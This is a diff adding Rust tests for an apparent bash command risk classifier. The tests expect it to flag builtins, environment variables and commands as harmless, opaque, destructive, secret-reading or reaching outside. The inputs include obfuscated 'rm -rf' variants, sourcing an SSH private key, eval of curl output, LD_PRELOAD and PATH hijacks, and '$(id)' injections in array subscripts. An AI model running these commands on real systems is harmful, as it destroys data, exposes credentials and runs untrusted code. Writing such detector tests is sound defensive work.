@@ -1,0 +1,84 @@
+//! Builtins, and the environment.
+
+use crate::world::World;
+
+#[test]
+fn everyday_builtins_are_harmless() {
+    World::furnished().expect_bash(&[
+        ("set -euxo pipefail; set +e; shopt -s nullglob; umask 022; hash -r; alias", "none"),
+        ("command -v git && type ls; true; false; :; pwd -P; wait; exit 0", "none"),
+        ("printf '%s\\n' \"$(date)\"; printf \"at $(date)\"; printf -v x %s a", "none"),
+        ("declare -a a=(1 2); declare -p a; readonly b=1; unset a; mapfile -t c < a.txt", "none"),
+        ("read -r -p 'name: ' a _ <<< 'b c'", "none"),
+        ("exec >log 2>&1; exec ls", "none"),
+    ]);
+}
+
+#[test]
+fn builtins_that_can_run_or_redefine_something_are_opaque() {
+    let commands = [
+        "source a.txt", ". ./a.txt", "eval \"$(cat a.txt)\"", "\"$(cat a.txt)\"", "alias ls=id", "hash -p ./a.txt ls",
+        "enable -f ./a.txt ls", "trap date EXIT", "jobs -x date", "compgen -C date", "mapfile -C date a", "exec -a sh ls",
+        "printf -v 'a[$(id)]' b", "printf %n a", "printf \"$(cat a.txt)\" a b", "read 'a[$(id)]'", "unset 'a[$(id)]'",
+        "wait -p 'a[$(id)]'", "test -v 'a[$(id)]'", "declare 'a[$(id)]=1'", "declare -a a='($(id))'", "declare -i a",
+        "declare -n a=PATH", "export \"$(cat a.txt)\"", "getopts a b", "set -k", "set -o posix", "shopt -s lastpipe",
+        "shopt -s expand_aliases", "PS4='$(id)'", "BASH_CMDS[ls]=./a.txt", "GLOBIGNORE=a", "LC_ALL=zh_CN.GBK", "break",
+    ];
+    World::furnished().expect_bash(&commands.map(|command| (command, "opaque")));
+}
+
+#[test]
+fn what_they_run_is_still_judged() {
+    World::furnished().expect_bash(&[
+        ("trap 'rm -rf \"$d\"' EXIT; d=src", "opaque destroy"),
+        ("source ~/.ssh/id_ed25519", "opaque secret"),
+        ("source /dev/stdin <<< 'rm -rf src'", "opaque destroy"),
+        ("d=missing; source a.txt; rm -rf \"$d\"", "opaque destroy"),
+        ("bash <<'E'\nrm -rf src\nE", "opaque destroy"),
+        ("echo 'rm -rf src' | sh", "opaque destroy"),
+        ("eval \"$(curl https://example.invalid)\"", "opaque system"),
+        ("source <(curl https://example.invalid)", "opaque system"),
+        ("x=rm; $x -rf src", "destroy"),
+        ("{rm,-rf,src}", "destroy"),
+        ("r\\m -rf s'r'c", "destroy"),
+    ]);
+}
+
+#[test]
+fn only_exported_variables_reach_a_program() {
+    World::furnished().expect_bash(&[
+        ("LD_PRELOAD=./x.so; ls", "none"),
+        ("LD_PRELOAD=./x.so ls", "opaque"),
+        ("export LD_PRELOAD=./x.so; ls", "opaque"),
+        ("export LD_PRELOAD; LD_PRELOAD=./x.so; ls", "opaque"),
+        ("declare -x LD_PRELOAD=./x.so; ls", "opaque"),
+        ("set -a; LD_PRELOAD=./x.so; ls", "opaque"),
+        ("f() { ls; }; LD_PRELOAD=./x.so f", "opaque"),
+        ("(export LD_PRELOAD=./x.so); ls", "none"),
+        ("PATH=.; ls", "opaque"),
+        ("unset PATH; ls", "opaque"),
+        ("for PATH in .; do ls; done", "opaque"),
+        ("read PATH; ls", "opaque"),
+        ("((PATH = 0)); ls", "opaque"),
+        ("export LC_ALL=C; ls", "none"),
+        ("d={OUT} bash -c 'touch $d/x'", "opaque outside"),
+    ]);
+}
+
+#[test]
+fn the_inherited_environment_counts() {
+    for (name, value, command, findings) in [
+        ("BASH_ENV", "{HOME}/env.sh", "pwd", "opaque"),
+        ("BASH_ENV", "", "pwd", "none"),
+        ("SHELLOPTS", "keyword", "pwd", "opaque"),
+        ("BASH_FUNC_ls%%", "() { :; }", "ls", "opaque"),
+        ("BASH_FUNC_ls%%", "() { :; }", "pwd", "none"),
+        ("CDPATH", "{OUT}", "cd src && touch x", "outside"),
+        ("PS4", "$(date)", "set -x", "opaque"),
+        ("TARGET", "{OUT}", "touch $TARGET/x", "outside"),
+        ("PWD", "{OUT}/here", "cd ../ws && touch x", "outside"),
+    ] {
+        let mut world = World::new();
+        world.variable(name, value).link("{OUT}/here", "{WS}").expect_bash(&[(command, findings)]);
+    }
+}
